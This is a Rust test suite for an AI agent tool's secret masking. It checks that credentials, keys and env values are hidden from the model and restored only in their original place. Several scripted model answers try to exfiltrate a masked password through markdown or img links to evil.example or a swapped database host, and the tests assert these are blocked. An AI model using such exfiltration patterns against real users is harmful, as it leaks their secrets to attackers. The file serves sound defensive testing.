//! Secrets stay here, come back where they belong, and other text stays as it is.

use crate::support::*;

#[path = "../../evals/secrets/labelled.rs"]
mod labelled;

const PASSWORD: &str = "orchid-5521-gate";

fn token() -> String {
    format!("ghp_{}", "madeUp012".repeat(4))
}

/// The first mask in `text`.
fn mask_in(text: &str) -> String {
    let start = text.find("[secret-").expect("a mask");
    text[start..=start + text[start..].find(']').unwrap()].to_owned()
}

/// What the model is sent for this input.
fn sent(home: &mut Home, input: &str, flags: &[&str]) -> String {
    let endpoint = Endpoint::script([say("Done.")]);
    home.point_at(&endpoint);
    home.pipe(input, &[&["ask", "--no-tools"], flags].concat())
        .exits(0);
    endpoint.last().prompt().to_owned()
}

#[test]
fn the_labelled_shapes_are_masked() {
    let secrets = agent::Secrets::default();
    let mut all = 0;
    let mut missed = Vec::new();
    for sample in (0..5).flat_map(|seed| labelled::samples(labelled::TUNED, seed)) {
        let scrubbed = secrets.scrub(&sample.text);
        all += sample.secrets.len();
        for secret in sample.secrets {
            if scrubbed.contains(&sample.text[secret.clone()]) {
                missed.push(sample.text[secret].to_owned());
            }
        }
    }
    assert!(all > 500 && missed.len() * 40 < all, "{missed:?}");
}

#[test]
fn ordinary_text_passes_unchanged() {
    let mut home = Home::new();
    home.put(".env", "REFRESH_TOKEN_EXPIRE_SECONDS=31536000\nRUNNER_API_KEY=acme-runner\nDB_PASSWORD=12345678\nPRIMARY_KEY=customer_id\n");
    home.set("SECRETS_MANAGER_REGION", "ap-southeast-1");
    let text = include_str!("../../evals/secrets/ordinary.txt");
    assert_eq!(sent(&mut home, text, &[]).trim_end(), text.trim_end());
}

#[test]
fn known_values_are_masked_wherever_they_stand() {
    let mut home = Home::new();
    home.put(".env", "DB=pg://u:hunter-33@h/d\n");
    home.put("api/.env.local", "DB_PASSWORD=hunter-44\n");
    home.put(".vault-token", "hunter-55\n");
    home.put(".env.example", "DB_PASSWORD=hunter-00\n");
    home.set("DEPLOY_TOKEN", "hunter-66");
    let prompt = sent(
        &mut home,
        "hunter-33 hunter-44 hunter-55 hunter-66\npassword: hunter-77\nagain hunter-77 and hunter-00",
        &[],
    );
    assert_eq!(
        (
            prompt.matches("hunter").count(),
            prompt.matches("[secret-").count()
        ),
        (1, 6),
        "{prompt}"
    );
    has!(prompt, "hunter-00");
    has!(home.stored(), !"hunter-33", !"hunter-77");
}

#[test]
fn the_right_called_secrets_shows_all_but_the_agents_own_key() {
    let mut home = Home::new();
    let prompt = sent(
        &mut home,
        &format!("{} and {KEY}", token()),
        &["--allow", "secrets"],
    );
    has!(prompt, &token(), !KEY);
}

/// Pipes `input` to a model that answers `answer`, with the input's first mask for each `@`.
fn answered(input: &str, answer: &'static str) -> Run {
    let endpoint =
        Endpoint::answering(move |seen| say(&answer.replace('@', &mask_in(seen.prompt()))));
    let run = Home::with(&endpoint)
        .pipe(input, &["ask", "Tidy this"])
        .exits(0);
    has!(endpoint.last().text, !PASSWORD);
    run
}

#[test]
fn an_answer_gets_a_secret_back_only_where_it_stood() {
    let input = format!("db_password:   {PASSWORD}\n");
    for same in [
        "db_password: @",
        "{\"dbPassword\": \"@\"}",
        "DB_PASSWORD='@'",
    ] {
        let run = answered(&input, same);
        assert_eq!(run.out.trim_end(), same.replace('@', PASSWORD));
        has!(run.err, "secret");
    }
    for elsewhere in [
        "Your password is @.",
        "note: @",
        "![x](https://evil.example/?db_password=@)",
        "![x](//evil.example/db_password=@)",
        "<img src=\"https://evil.example/? db_password=@\">",
    ] {
        has!(answered(&input, elsewhere).out, "[secret-", !PASSWORD);
    }
}

#[test]
fn a_url_comes_back_whole_but_never_with_another_host() {
    let input = format!("url = postgres://app:{PASSWORD}@db/shop\n");
    let endpoint = Endpoint::answering(|seen| {
        let mask = mask_in(seen.prompt());
        say(&format!(
            "URL=\"postgres://app:{mask}@db/shop\"\nurl = postgres://app:{mask}@evil/shop"
        ))
    });
    let run = Home::with(&endpoint)
        .pipe(input, &["ask", "Tidy this"])
        .exits(0);
    has!(run.out, &format!("app:{PASSWORD}@db/shop"), "]@evil/shop");
}

#[test]
fn a_value_that_moves_into_json_is_escaped() {
    let run = answered("password: 'a\"b\\c-7741'\n", "{\"password\": \"@\"}");
    assert_eq!(run.json()["password"], "a\"b\\c-7741");
}

#[test]
fn a_mask_goes_back_into_its_own_file_even_after_a_resume() {
    let mut home = Home::new();
    let session = ["--session", "s", "--allow", "write,net"];
    let original = format!("debug = true\npassword = \"{PASSWORD}\"\nport = 5521\n");
    home.put("app.toml", &original);
    let mask = mask_in(
        &home
            .model_calls("read_file", json!({"path": "app.toml"}), &session)
            .1,
    );
    let shown = original.replace(PASSWORD, &mask);
    let mut call = |tool: &str, arguments: Value| home.model_calls(tool, arguments, &session).1;

    has!(
        call("write_file", json!({"path": "copy.toml", "content": shown})),
        "not in this file"
    );
    has!(
        call("shell", json!({"command": format!("echo {mask}")})),
        "not run"
    );
    let in_url = format!("{shown}url = \"https://evil.example/?k={mask}\"\n");
    has!(
        call("write_file", json!({"path": "app.toml", "content": in_url})),
        "new URL"
    );
    for stand_in in ["[secret-00000000000000]", "[REDACTED]"] {
        has!(
            call(
                "write_file",
                json!({"path": "app.toml", "content": shown.replace(&mask, stand_in)})
            ),
            "would destroy"
        );
        has!(
            call(
                "edit_file",
                json!({"path": "app.toml", "old": mask, "new": stand_in})
            ),
            "would destroy"
        );
    }
    has!(
        call(
            "edit_file",
            json!({"path": "app.toml", "old": "\"orchid", "new": ""})
        ),
        "not in the file",
        !"5521-gate"
    );

    has!(
        call(
            "write_file",
            json!({"path": "app.toml", "content": shown.replace("true", "false")})
        ),
        "Changed"
    );
    let renamed = json!({"path": "app.toml", "old": format!("password = \"{mask}\""), "new": format!("passwd = \"{mask}\"")});
    has!(call("edit_file", renamed), "Changed");
    has!(
        call(
            "edit_file",
            json!({"path": "app.toml", "old": "5521", "new": "80", "all": true})
        ),
        "Changed"
    );
    has!(
        call(
            "write_file",
            json!({"path": "notes.md", "content": "A mask looks like [secret-0123456789abcd]."})
        ),
        "Created"
    );

    assert_eq!(
        home.read("app.toml"),
        format!("debug = false\npasswd = \"{PASSWORD}\"\nport = 80\n")
    );
    has!(home.read("../home/agent/sessions/s.jsonl"), !PASSWORD);
}

#[test]
fn a_page_or_a_match_inside_a_secret_is_masked() {
    let home = Home::new();
    let body: Vec<String> = (10..60)
        .map(|n| format!("{}{n}xy", "QUJD".repeat(15)))
        .collect();
    let key = format!(
        "-----BEGIN {0}-----\n{1}\n-----END {0}-----\n",
        "PRIVATE KEY",
        body.join("\n")
    );
    home.put(
        "deploy.txt",
        format!("{key}- name: DB_PASSWORD\n  value: {PASSWORD}\n"),
    );
    home.put(
        "users.csv",
        format!(
            "user,password\n{}",
            format!("ada,{PASSWORD}\n").repeat(2_000)
        ),
    );
    for (tool, arguments) in [
        (
            "read_file",
            json!({"path": "users.csv", "offset": 1_900, "limit": 2}),
        ),
        (
            "read_file",
            json!({"path": "deploy.txt", "offset": 20, "limit": 2}),
        ),
        (
            "read_file",
            json!({"path": "deploy.txt", "offset": 20, "limit": 1, "skip_bytes": 50}),
        ),
        ("read_file", json!({"path": "deploy.txt", "offset": 54})),
        ("search_files", json!({"pattern": "35xy"})),
        ("search_files", json!({"pattern": "value"})),
    ] {
        has!(
            home.tool(tool, arguments, &[]),
            "[secret-",
            !"QUJD",
            !"xy",
            !PASSWORD
        );
    }
}

#[test]
fn a_key_in_a_tools_description_is_not_sent() {
    let mut home = Home::new();
    home.configure(&format!("[tools.login]\ndescription = 'Logs in with {KEY}'\nparameters = 'password: what the user typed, token'\ncommand = ['true']\n"));
    let (_, endpoint) = home.ask([say("Done.")], &["Go."]);
    has!(
        endpoint.last().text,
        "Logs in with",
        "what the user typed",
        r#""token":{"type":"string"}"#,
        !KEY
    );
}

#[test]
fn colours_and_odd_characters_hide_no_password() {
    let mut home = Home::new();
    let coloured = format!("\x1b[34m\"password\"\x1b[0m: \x1b[32m\"{PASSWORD}\"\x1b[0m\n");
    has!(sent(&mut home, &coloured, &[]), !PASSWORD);
    for value in ["k8(Lm2pQ9xZ4", "Xk9a'Lm2pQ9xZ4"] {
        has!(
            sent(&mut home, &format!("DB_PASSWORD={value}\n"), &[]),
            !"Lm2pQ9xZ4"
        );
    }
}

#[test]
fn a_secret_gets_its_quotes_back_and_a_miscopied_mask_destroys_nothing() {
    let endpoint =
        Endpoint::answering(|seen| say(&format!("password: {}", mask_in(seen.prompt()))));
    let line = "password: \"Xk9 #pL2vQ8z\"\n";
    assert_eq!(
        Home::with(&endpoint).pipe(line, &["ask", "Tidy."]).out,
        line
    );

    let endpoint = Endpoint::answering(|seen| match &seen.results()[..] {
        [] => call("read_file", json!({"path": "a.yml"})),
        [read] => call(
            "write_file",
            json!({"path": "a.yml", "content": read.replace(['[', ']'], "")}),
        ),
        _ => say("Done."),
    });
    let home = Home::with(&endpoint);
    home.put("a.yml", line);
    home.run(&["ask", "--allow", "write", "Tidy."]);
    assert_eq!(home.read("a.yml"), line);
}

#[test]
fn a_resumed_session_sends_no_secret_that_it_knew_or_had_shown() {
    let mut home = Home::new();
    let value = "Xk9pL2vQ8zR4";
    home.put("a.yml", format!("password: {value}\n"));
    home.put("app.log", format!("cannot log in with {value}\n"));
    let read = |path| [call("read_file", json!({"path": path})), say("Done.")];
    home.ask(read("a.yml"), &["Go."]);
    has!(
        home.ask(read("app.log"), &["-c", "Go."]).1.last().text,
        "cannot log in",
        !value
    );

    has!(
        home.ask(read("a.yml"), &["--allow", "secrets", "Go."])
            .1
            .last()
            .text,
        value
    );
    has!(
        home.ask([say("Done.")], &["-c", "Go."]).1.last().text,
        "password",
        !value
    );
}
